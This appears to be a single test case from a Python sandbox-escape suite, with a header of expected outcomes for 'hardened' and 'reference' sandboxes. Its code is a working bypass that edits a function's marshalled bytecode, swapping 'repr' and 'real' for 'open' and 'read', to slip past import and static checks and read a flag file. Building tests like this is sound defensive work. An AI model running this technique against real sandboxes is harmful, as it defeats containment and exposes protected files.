# ---
# title: Edit a function's marshalled bytes
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# Names of equal length can be swapped in the stream, and loads checks none of them.
import marshal
def harmless():
    return repr("/opt/app-root/flag.txt").real()
data = marshal.dumps(harmless.__code__).replace(b"repr", b"open").replace(b"real", b"read")
print(type(harmless)(marshal.loads(data), {})())
